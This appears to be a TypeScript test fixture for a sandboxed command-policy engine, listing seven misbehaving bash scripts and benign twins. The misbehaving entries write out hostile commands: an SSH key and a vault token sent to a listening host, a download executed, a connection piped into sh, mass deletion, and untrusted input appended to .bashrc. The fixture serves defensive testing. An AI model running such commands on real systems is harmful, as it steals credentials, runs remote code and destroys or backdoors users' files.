// Seven ways for a command to misbehave, each as a harmless bash script beside a twin that has to succeed.
// They run in the guest of `npm run test:system -- kernel`, on its own files under /w and its own loopback.

/** Commands that run one after another, each in a thread of its own. */
type Scripts = readonly string[];

export interface Study {
  readonly name: string;
  /** The rule of policy.ac4a that stops it. */
  readonly rule: string;
  readonly user?: string;
  readonly misbehaving: Scripts;
  /** A test that holds if the harm was done. What the servers have heard is in /w/heard. */
  readonly harm: string;
  readonly twin: Scripts;
  /** A test that holds if the twin did its work. */
  readonly work: string;
}

export const FILES = {
  "/w/home/.ssh/id": "KEY",
  "/w/home/.bashrc": "",
  "/w/vault/token": "KEY",
  "/w/report": "REPORT",
  "/w/inbox/mail": "echo planted",
  "/w/etc/users": "",
  "/w/downloads/.keep": "",
  "/w/outbox/.keep": "",
  ...Object.fromEntries(Array.from({ length: 20 }, (_, at) => [`/w/records/${at + 1}`, "record"])),
};

/** What `$MIRROR` on 127.0.0.1 and `$STRANGER` on 127.0.0.2 answer. `$SERVER`, on 127.0.0.1, only listens. */
export const REPLY = "#!/bin/sh\ntouch /w/ran\n";

export const STUDIES: readonly Study[] = [
  {
    name: "a credential read, then a connect",
    rule: "credentials_stay_home",
    misbehaving: ['key=$(cat home/.ssh/id) && echo "$key" >$SERVER'],
    harm: "grep KEY heard",
    twin: ["cat report >$SERVER && cat home/.ssh/id"],
    work: "grep REPORT heard",
  },
  {
    name: "a download, then its execution",
    rule: "no_running_downloads",
    misbehaving: ["cat <$MIRROR >downloads/tool && chmod +x downloads/tool && downloads/tool"],
    harm: "test -e ran",
    twin: [
      "printf '#!/bin/sh\\ntouch /w/ran' >downloads/own && chmod +x downloads/own && cat <$MIRROR && downloads/own",
    ],
    work: "test -e ran",
  },
  {
    name: "a shell started after a connect",
    rule: "no_shell_after_connect",
    misbehaving: ["exec 3<>$STRANGER && sh <&3"],
    harm: "test -e ran",
    twin: ["sh -c 'cp report copy' && cat <$STRANGER >>copy"],
    work: "grep REPORT copy && grep touch copy",
  },
  {
    name: "a burst of deletions",
    rule: "few_deletions",
    misbehaving: ["rm records/*"],
    harm: "test $(ls records | wc -l) -lt 15",
    twin: ["rm records/{1..5} && cat records/*"],
    work: "test $(ls records | wc -l) -eq 15",
  },
  {
    name: "a start-up file changed after untrusted input",
    rule: "no_persistence",
    misbehaving: ["cat inbox/mail >>home/.bashrc; cp inbox/mail new && mv new home/.bashrc"],
    harm: "grep planted home/.bashrc",
    twin: ["echo 'alias l=ls' >>home/.bashrc && cat inbox/mail >summary"],
    work: "grep alias home/.bashrc && test -s summary",
  },
  {
    name: "a change of user after a configuration file was written",
    rule: "no_user_change_after_config",
    user: "root",
    misbehaving: ["echo 'ann: all' >>etc/users && setpriv --reuid=1000 touch ran"],
    harm: "test -e ran",
    twin: ["cat etc/users && setpriv --reuid=1000 touch ran"],
    work: "test $(stat -c %u ran) = 1000",
  },
  {
    name: "a secret copied to a file that another process then sends",
    rule: "no_relay",
    misbehaving: ["cat vault/token >outbox/parcel", "cat outbox/parcel >$SERVER"],
    harm: "grep KEY heard",
    twin: ["cat report >outbox/parcel && cat vault/token", "cat outbox/parcel >$SERVER"],
    work: "grep REPORT heard",
  },
];
